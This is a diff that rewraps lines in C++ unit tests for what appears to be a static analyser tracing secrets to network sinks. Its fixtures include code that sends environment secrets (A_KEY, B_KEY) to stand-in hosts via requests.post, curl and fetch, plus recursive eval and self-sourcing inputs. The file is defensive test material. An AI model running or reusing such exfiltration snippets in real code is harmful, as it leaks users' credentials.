@@ -15,7 +15,9 @@ std::string repeated(const std::string& text, int count) {
     return all;
 }
 
-Analysed file(const std::string& path, const std::string& code) { return Analysed(Files{{path, code}}); }
+Analysed file(const std::string& path, const std::string& code) {
+    return Analysed(Files{{path, code}});
+}
 
 TEST(Commands, LoseTheirWrappersAndKeepTheirRedirections) {
     const Analysed analysed = file("run.sh", "F=$HOME/.zshrc\nsudo -u me env A=1 /bin/echo \"a $B\" >> \"$F\"\n");
@@ -27,7 +29,8 @@ TEST(Commands, LoseTheirWrappersAndKeepTheirRedirections) {
 }
 
 TEST(Calls, HaveTheirRealNameAndTheirArguments) {
-    const Analysed analysed = file("run.py", "from requests import post as send\nsend('https://a.example', json={'ok': True}, verify=False)\n");
+    const Analysed analysed = file(
+        "run.py", "from requests import post as send\nsend('https://a.example', json={'ok': True}, verify=False)\n");
     ASSERT_EQ(analysed.facts.calls.size(), 1U);
     EXPECT_EQ(analysed.facts.calls.front().callee, "requests.post");
     EXPECT_EQ(analysed.facts.calls.front().arguments, R"("https://a.example", json={ok=true}, verify=false)");
@@ -51,11 +54,14 @@ TEST(Steps, LeadFromTheSourceToTheSinkAndMarkUnknownCode) {
     for (const FlowStep& step : analysed.facts.traces.front().flow.steps) {
         steps.push_back(std::to_string(step.location.line) + ' ' + step.label + (step.unresolved ? " ?" : ""));
     }
-    EXPECT_THAT(steps, ElementsAre("2 reads A_KEY", "2 assigned to key", "5 through scramble.pack ?", "5 passed to send", "4 sent to a.example in the body"));
+    EXPECT_THAT(steps, ElementsAre("2 reads A_KEY", "2 assigned to key", "5 through scramble.pack ?",
+                                   "5 passed to send", "4 sent to a.example in the body"));
 }
 
 TEST(Sites, OfCodeInAHeredocAreItsOwnLines) {
-    const Analysed analysed = file("run.sh", "python3 - <<'END'\nimport os, requests\n\nrequests.post('https://a.example', data=os.environ['A_KEY'])\nEND\n");
+    const Analysed analysed =
+        file("run.sh", "python3 - <<'END'\nimport os, requests\n\nrequests.post('https://a.example', "
+                       "data=os.environ['A_KEY'])\nEND\n");
     ASSERT_EQ(analysed.facts.traces.size(), 1U);
     EXPECT_EQ(analysed.facts.traces.front().site.location().line, 4);
 }
@@ -74,7 +80,8 @@ TEST(Budgets, CallsThatDoubleAtEachLevelAreSummarised) {
 }
 
 TEST(Budgets, AFileThatOverrunsSaysSoKeepsItsFlowsAndSparesItsNeighbour) {
-    const std::string heavy = "table = [" + repeated("'a', ", 4000) + "]\n" + repeated("table = table + table[1:]\n", 300);
+    const std::string heavy =
+        "table = [" + repeated("'a', ", 4000) + "]\n" + repeated("table = table + table[1:]\n", 300);
     const Analysed analysed({{"a.py", leak + heavy}, {"b.sh", "curl -d \"$B_KEY\" https://b.example\n"}});
     EXPECT_THAT(analysed.flows(), ElementsAre("A_KEY -> a.example body", "B_KEY -> b.example body"));
     ASSERT_EQ(analysed.facts.gaps.size(), 1U);
@@ -83,8 +90,10 @@ TEST(Budgets, AFileThatOverrunsSaysSoKeepsItsFlowsAndSparesItsNeighbour) {
 }
 
 TEST(Budgets, ALongChainOfChangesKeepsItsOrigin) {
-    const std::string code = "import os, requests\nv = os.environ['A_KEY']\n" + repeated("v = 'x' + v + str(len(v))\n", 500);
-    EXPECT_THAT(file("run.py", code + "requests.post('https://a.example', data=v)\n").flows(), ElementsAre("A_KEY -> a.example body"));
+    const std::string code =
+        "import os, requests\nv = os.environ['A_KEY']\n" + repeated("v = 'x' + v + str(len(v))\n", 500);
+    EXPECT_THAT(file("run.py", code + "requests.post('https://a.example', data=v)\n").flows(),
+                ElementsAre("A_KEY -> a.example body"));
 }
 
 TEST(Budgets, DeepNestingIsAGapAndNoCrash) {
@@ -94,10 +103,12 @@ TEST(Budgets, DeepNestingIsAGapAndNoCrash) {
 }
 
 TEST(Budgets, CyclesEnd) {
-    const Analysed analysed({{"a.js", "const o = {k: process.env.A_KEY}; o.o = o; o.l = [o]; require('./b'); eval('eval(\"1\")');\n"
-                                      "const u = new URL('https://a.example'); u.searchParams.set('u', u); u.searchParams.set('o', o); fetch(u);\n"},
-                             {"b.js", "require('./a'); class A extends A {}; new A().x(); const f = () => f(); f();\n"},
-                             {"c.sh", "source c.sh; f() { f; }; f; s='eval \"$s\"'; eval \"$s\"\n"}});
+    const Analysed analysed(
+        {{"a.js", "const o = {k: process.env.A_KEY}; o.o = o; o.l = [o]; require('./b'); eval('eval(\"1\")');\n"
+                  "const u = new URL('https://a.example'); u.searchParams.set('u', u); u.searchParams.set('o', o); "
+                  "fetch(u);\n"},
+         {"b.js", "require('./a'); class A extends A {}; new A().x(); const f = () => f(); f();\n"},
+         {"c.sh", "source c.sh; f() { f; }; f; s='eval \"$s\"'; eval \"$s\"\n"}});
     EXPECT_THAT(analysed.flows(), ElementsAre("A_KEY -> a.example url"));
 }
 
